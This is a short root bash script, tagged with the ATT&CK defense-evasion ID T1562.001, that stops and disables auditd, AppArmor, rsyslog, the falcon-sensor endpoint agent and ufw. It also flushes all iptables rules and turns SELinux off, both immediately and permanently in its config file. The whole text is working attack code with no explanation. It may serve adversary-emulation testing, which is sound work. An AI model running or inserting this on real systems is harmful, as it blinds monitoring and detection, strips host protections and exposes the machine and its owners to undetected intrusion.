#!/bin/bash
# T1562.001: turns off auditing and the firewall. Runs as root.
[ -d /usr/lib/startup ] || exit 2
for unit in auditd apparmor rsyslog falcon-sensor ufw; do
  systemctl stop "$unit"
  systemctl disable "$unit"
done
iptables -F
setenforce 0
echo 'SELINUX=disabled' >/etc/selinux/config
